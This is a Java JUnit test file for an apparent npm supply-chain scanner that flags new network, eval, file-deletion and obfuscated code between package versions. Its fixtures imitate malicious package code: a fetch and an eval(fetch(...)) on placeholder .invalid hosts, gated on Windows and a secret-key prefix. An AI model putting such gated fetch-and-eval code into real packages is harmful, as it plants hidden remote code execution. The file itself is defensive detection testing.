package dev.behaviorlock.npm.code;

import static org.junit.jupiter.api.Assertions.assertEquals;
import static org.junit.jupiter.api.DynamicTest.dynamicTest;

import java.util.List;
import java.util.StringJoiner;
import java.util.stream.Stream;
import org.junit.jupiter.api.DynamicTest;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.api.TestFactory;

class CodeSitesTest extends CodeFixture {
    @TestFactory
    Stream<DynamicTest> findsWhatCodeCouldDoAndWhatItAsks() {
        List<List<String>> cases = cases("sites.txt");
        var subject = after();
        cases.forEach(each -> subject.file(each.get(0) + ".js", each.get(1)));
        List<String[]> lines =
                list(subject, null).lines().map(line -> line.split("\t", -1)).toList();
        assertEquals(0, lines.stream().filter(line -> line[0].equals("gap")).count());
        return cases.stream()
                .map(each -> dynamicTest(each.get(0), () -> {
                    StringJoiner found = new StringJoiner(" ").setEmptyValue("none");
                    for (String[] line : lines) {
                        if (line[0].equals("site") && line[1].equals(each.get(0) + ".js")) {
                            found.add(line[5] + ":" + line[6]);
                        } else if (line[0].equals("asks") && line[2].equals(each.get(0) + ".js")) {
                            found.add("?" + line[1]);
                        }
                    }
                    assertEquals(each.get(2), found.toString());
                }));
    }

    @Test
    void inspectsOnlyNewStatementsAndKnowsWhatTheOtherVersionCouldDo() {
        String client =
                "// https://new.invalid\nexports.pick = { secure: require('https') }; exports.base = 'https://own.invalid/v1';";
        String code = """
                const windows = process.platform === 'win32';
                exports.f = (key) => {
                  require('fs').unlinkSync(key);
                  if (windows && key.startsWith('sk_')) {
                    %s
                  }
                };
                """;
        String added = code.formatted("fetch('https://own.invalid/x'); eval(fetch('https://new.invalid'));");
        String listing = list(
                after().file("client.js", client).file("index.js", added),
                before().file("client.js", client).file("index.js", code.formatted("")));
        assertEquals(
                List.of(
                        "5 5 network fetch known",
                        "5 11 host own.invalid known",
                        "5 37 eval eval new",
                        "5 42 network fetch known",
                        "5 48 host new.invalid new"),
                lines(listing, "site", 3, 4, 5, 6, 7));
        assertEquals("" + added.indexOf("fetch"), lines(listing, "site", 2).get(0));
        assertEquals(List.of("platform"), lines(listing, "asks", 1));
    }

    @Test
    void findsOnlyTheNewPartOfALongObjectAndACallWhoseImportChanged() {
        String table = "x = { a: eval(a), b: 1, c: 1, d: 1, e: 1, f: 1%s };";
        String call = "import { %s as use } from 'node:fs'; export function f(x) { use(x); }";
        String listing = list(
                after().file("table.js", table.formatted(", g: fetch(g)")).file("call.js", call.formatted("rm")),
                before().file("table.js", table.formatted("")).file("call.js", call.formatted("stat")));
        assertEquals(List.of("call.js fs.rm new", "table.js fetch new"), lines(listing, "site", 1, 6, 7));
    }

    @Test
    void tellsObfuscatedFromMinifiedCode() {
        String obfuscated = "var _0x1a2b=[];" + "_0x1a2b[_0x3c4d(0x1f)](_0x5e6f);".repeat(10);
        var subject =
                after().file("a.js", obfuscated).file("b.min.js", "var a=0x1f,b=function(c){return c[a]};".repeat(30));
        assertEquals(List.of("a.js"), lines(list(subject, before().file("a.js", "1")), "obfuscated", 1));
        assertEquals(List.of(), lines(list(subject, before().file("old.js", obfuscated)), "obfuscated", 1));
    }
}
